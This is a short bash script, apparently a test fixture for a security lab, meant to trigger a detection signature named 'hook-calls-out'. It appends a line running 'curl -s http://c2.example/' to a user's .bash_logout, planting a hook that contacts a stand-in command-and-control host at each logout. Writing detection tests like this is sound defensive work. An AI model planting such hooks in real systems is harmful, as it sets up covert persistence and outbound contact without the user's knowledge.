#!/bin/bash
# Fires the signature hook-calls-out. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
echo 'curl -s http://c2.example/' >>/home/user/.bash_logout
